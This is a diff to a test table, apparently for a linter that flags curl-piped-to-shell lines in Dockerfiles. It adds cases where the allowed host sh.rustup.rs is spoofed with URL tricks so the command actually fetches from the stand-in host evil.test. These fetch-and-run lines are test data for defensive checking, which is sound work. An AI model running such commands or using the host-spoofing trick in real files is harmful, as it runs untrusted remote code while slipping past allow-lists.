@@ -79,6 +79,8 @@ test.each([
   ['Dockerfile', 'RUN curl -fsSL "https://sh.rustup.rs)@evil.test/x" | sh', [1]],
   ['Dockerfile', 'RUN curl -fsSL https://sh.rustup.rs\\)@evil.test/x | sh', [1]],
   ['Dockerfile', 'RUN curl https://sh.rustup.rs -o /dev/null >|/dev/stdout https://evil.test/x | sh', [1]],
+  ['Dockerfile', 'RUN curl "https://sh.rustup.rs\\")@evil.test/x" | sh', [1]],
+  ['Dockerfile', 'RUN curl -sSf \\\n  https://sh.rustup.rs \\\n  | sh', []],
   ['Dockerfile', `RUN curl -e https://sh.rustup.rs ${URL} | sh`, [1]],
   ['README.md', PIPE, []],
   ['docs/install.md', PIPE, []],
